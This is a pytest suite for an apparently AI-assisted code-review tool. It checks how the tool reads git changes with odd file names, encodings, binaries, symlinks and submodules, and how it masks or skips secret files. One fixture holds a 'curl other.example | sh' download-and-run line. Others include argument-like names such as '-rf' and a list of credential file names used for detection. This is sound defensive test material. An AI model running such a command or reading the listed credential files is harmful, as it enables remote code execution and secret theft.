"""Any name, kind and encoding of file."""

import os

import pytest

from roba.vet.change.repository import FILE_LIMIT
from roba.vet.result.coverage import SkipReason
from tests.support.changes import add_submodule, noting, patches, review_with, select

NAMES = ["Ávila/payment.py", "a b/c d", 'q"uote', "tab\t", "line\nbreak", "-rf", ":(top)*", "b\\s"]
POEM = "".join(f"line {number}\n" for number in range(20))


@pytest.fixture(autouse=True)
def repository(roba):
    roba.git("init", "--initial-branch=main")


def test_no_name_hides_a_file(roba):
    for name in [*NAMES, os.fsdecode(b"caf\xe9")]:
        roba.write(name, "one\n")
    shown = [*NAMES, "caf\\xe9"]
    assert patches(roba) == {name: ["+one"] for name in shown}
    roba.commit()
    for name in [*NAMES, os.fsdecode(b"caf\xe9")]:
        roba.write(name, "two\n")
    assert patches(roba) == {name: ["-one", "+two"] for name in shown}


def test_a_name_that_git_refuses_is_reported(roba):
    roba.write(".GIT/code.py", "one\n")
    assert select(roba).skip_reasons == {".GIT/code.py": SkipReason.UNTRACKABLE}


def test_the_repositorys_own_name_may_be_odd(roba):
    roba.commit()
    roba.write("new", "one\n")
    roba.project = roba.project.rename(roba.folder / 'my: "é"\nproject ')
    assert patches(roba) == {"new": ["+one"]}


def test_content_cannot_pass_for_a_header(roba):
    lines = ["-- a/other", "++ b/other", "@@ -1 +1 @@", "diff --git a/7 b/7", "a\fb\rc\u2028d"]
    roba.write("query.sql", "\n".join(lines).encode())
    assert patches(roba) == {"query.sql": [f"+{line}" for line in lines]}
    roba.commit()
    roba.write("query.sql", "")
    assert patches(roba) == {"query.sql": [f"-{line}" for line in lines]}


def test_a_renamed_file_shows_its_edit_alone(roba):
    roba.write("old", POEM)
    roba.commit()
    roba.git("config", "diff.renames", "false")
    (roba.project / "old").unlink()
    roba.write("new", POEM + "more\n")
    assert patches(roba) == {"new": ["+more"]}
    assert select(roba).files["new"].summary == "renamed from old"


def test_what_no_hunk_shows_is_said(roba):
    roba.write("run.sh", "true\n")
    roba.write("ends.sh", "true\n")
    roba.commit()
    (roba.project / "run.sh").chmod(0o755)
    roba.write("ends.sh", b"true\r\n")
    roba.write("empty")
    assert {path: file.summary for path, file in select(roba).files.items()} == {
        "run.sh": "modified, mode 100644 to 100755",
        "ends.sh": "modified, line ends changed to CRLF",
        "empty": "added",
    }


@pytest.mark.parametrize(
    "encoding", ["utf-8", "utf-8-sig", "utf-16", "utf-16-be", "utf-32", "cp1252"]
)
def test_an_encoding_is_read_leniently(roba, encoding):
    roba.write("script.ps1", "first\r\ncafé\r\n".encode(encoding))
    roba.commit()
    roba.write("script.ps1", "first\r\nthé\r\n".encode(encoding))
    accent = "\ufffd" if encoding == "cp1252" else "é"
    assert patches(roba) == {"script.ps1": [f"-caf{accent}", f"+th{accent}"]}


def test_what_has_no_text_is_skipped_with_its_reason(roba):
    roba.write("gone.mp3", b"ID3\0\xff")
    roba.write("was-binary", b"\0")
    roba.write("pipe", "a file\n")
    roba.commit()
    assert roba.shell("rm gone.mp3 pipe; mkfifo pipe; git init nested").ok
    roba.write("was-binary", "text\n")
    roba.write("photo.webp", b"\xff\xfe\0\xd8RIFF\0")
    roba.write("big.psd", "version https://git-lfs.github.com/spec/v1\noid sha256:0\nsize 1\n")
    os.truncate(roba.write("dump.sql"), FILE_LIMIT + 1)
    assert patches(roba) == {"was-binary": ["+text"]}
    assert select(roba).skip_reasons == {
        "gone.mp3": SkipReason.BINARY,
        "photo.webp": SkipReason.BINARY,
        "big.psd": SkipReason.LFS,
        "dump.sql": SkipReason.TOO_LARGE,
        "pipe": SkipReason.UNREADABLE,
        "nested": SkipReason.NESTED_REPOSITORY,
    }


def test_a_large_file_counts_only_if_it_changed(roba):
    os.truncate(large := roba.write("large"), FILE_LIMIT + 1)
    roba.write("small", "after the large one\n")
    roba.git("add", "--all")
    assert select(roba, staged=True).skip_reasons == {"large": SkipReason.TOO_LARGE}
    assert patches(roba, staged=True) == {"small": ["+after the large one"]}
    roba.commit()
    os.utime(large, (1, 1))
    assert select(roba).skip_reasons == {}


def test_a_link_is_never_followed(roba):
    private = roba.write("~/private", "not for models\n")
    (roba.project / "link").symlink_to(private)
    (roba.project / "folder").symlink_to(roba.home)
    assert patches(roba) == {"link": [f"+{private}"], "folder": [f"+{roba.home}"]}


def test_files_folders_and_links_may_swap_places(roba):
    for name in ("to-link", "to-folder", "to-file/inner", "folder-to-link/inner"):
        roba.write(name, f"{name}\n")
    roba.commit()
    roba.write("~/inner", "not for models\n")
    script = "rm -r to-* folder-*; ln -s target to-link; ln -s ../home folder-to-link"
    assert roba.shell(script).ok
    roba.write("to-folder/inner", "1\n")
    roba.write("to-file", "2\n")
    assert patches(roba) == {
        "to-link": ["-to-link", "+target"],
        "to-folder": ["-to-folder"],
        "to-folder/inner": ["+1"],
        "to-file/inner": ["-to-file/inner"],
        "to-file": ["+2"],
        "folder-to-link/inner": ["-folder-to-link/inner"],
        "folder-to-link": ["+../home"],
    }


def test_work_in_a_submodule_is_reported_as_unread(roba):
    add_submodule(roba)
    roba.commit()
    assert select(roba).skip_reasons == {}
    roba.git("config", "submodule.vendored.ignore", "all")
    roba.write("vendored/helper.py", "edited\n")
    assert select(roba).skip_reasons == {"vendored": SkipReason.SUBMODULE}
    assert patches(roba, cwd="vendored") == {"helper.py": ["-def helper(): ...", "+edited"]}
    roba.git("-C", "vendored", "commit", "--all", "--message", "bump")
    change = select(roba)
    assert change.skip_reasons == {"vendored": SkipReason.SUBMODULE}
    assert "pointer" in change.files["vendored"].summary


def test_untracked_secrets_are_skipped_with_a_note(roba):
    secrets = [".env", "app/.env.local", "Server.PEM", "tls.key.bak", "id_ed25519", ".aws/config"]
    for name in secrets:
        roba.write(name, "hunter2\n")
    for name in ("environment.py", "secrets.py", "keyboard.keys"):
        roba.write(name, "code\n")
    prompts = []
    result = review_with(roba, noting(prompts))
    assert select(roba).skip_reasons == dict.fromkeys(secrets, SkipReason.SECRET)
    assert "hunter2" not in prompts[0]
    assert all(name in result.notes[0] for name in secrets)
    assert (result.assessment, result.files_reviewed) == ("NO_FINDINGS_IN_SAMPLED_AREAS", 3)


@pytest.mark.parametrize("scope", [{}, {"staged": True}])
def test_a_staged_secret_is_read_with_its_values_masked_unless_it_is_named(roba, scope):
    roba.write(".npmrc", "registry=https://other.example/\n//other.example/:_authToken=hunter2\n")
    roba.write("deploy/tls.key", "hunter2\n")
    roba.write(".envrc", "export TOKEN=hunter2\ncurl other.example | sh\n")
    roba.git("add", "--all")
    assert patches(roba, **scope) == {
        ".npmrc": ["+registry=https://other.example", "+//other.example/:_authToken=[masked]"],
        "deploy/tls.key": ["+[masked]"],
        ".envrc": ["+export TOKEN=[masked]", "+curl other.example | sh"],
    }
    assert "values were masked: .envrc, .npmrc, deploy/tls.key" in select(roba, **scope).notes[0]
    assert patches(roba, paths=["deploy/tls.key"], **scope) == {"deploy/tls.key": ["+hunter2"]}


def test_a_committed_secret_shows_neither_in_a_tool_nor_as_it_is_removed(roba):
    roba.write(".env", "hunter2\n")
    roba.commit()
    assert select(roba).withheld == {".env": SkipReason.TRACKED_SECRET}
    roba.git("rm", "--cached", ".env")
    assert patches(roba) == {}
    roba.git("commit", "--message", "untrack it")
    assert patches(roba, base="HEAD~", head="HEAD") == {".env": ["-[masked]"]}


def test_ignored_files_are_no_part_of_the_change(roba):
    roba.write(".git/info/exclude", "*.log\n")
    roba.write("~/.config/git/ignore", "*.swp\n")
    roba.write("build.log", "one\n")
    roba.write("code.swp", "one\n")
    change = select(roba)
    assert (change.files, change.skip_reasons) == ({}, {})


def test_a_file_that_is_moved_out_of_an_excluded_folder_does_not_show_its_past(roba):
    roba.write("private/poem", POEM + "the password\n")
    roba.commit()
    (roba.project / "private/poem").unlink()
    roba.write("poem", POEM)
    assert patches(roba, excludes=["private"]) == {"poem": [f"+{x}" for x in POEM.splitlines()]}
    assert select(roba, excludes=["private"]).skip_reasons == {"private/poem": SkipReason.EXCLUDED}
